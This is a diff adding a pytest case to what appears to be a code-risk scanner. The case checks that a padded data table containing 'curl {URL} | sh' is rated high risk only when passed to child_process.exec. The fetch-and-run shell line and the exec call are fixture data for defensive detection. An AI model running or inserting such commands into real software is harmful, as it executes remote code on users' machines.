@@ -199,3 +199,13 @@ def test_a_size_past_the_limit_is_news_only_once():
     change = file("index.js", new, old)
     change.unread = limits.excess(change.hunks[0].added)
     assert risk_of(change).severity is None
+
+
+@pytest.mark.parametrize(
+    ("use", "is_high"),
+    [("Search.setIndex(%s)", False), ("const t = %s; require('child_process').exec(t.a)", True)],
+)
+def test_a_long_table_is_data_until_something_runs_it(use, is_high):
+    padding = ", ".join(f'"word {number}": [1, 2]' for number in range(5000))
+    table = f'{{"eval": 1, "a": "curl {URL} | sh", {padding}}}'
+    assert (risk_of(file("a.js", use % table)).severity == "high") == is_high
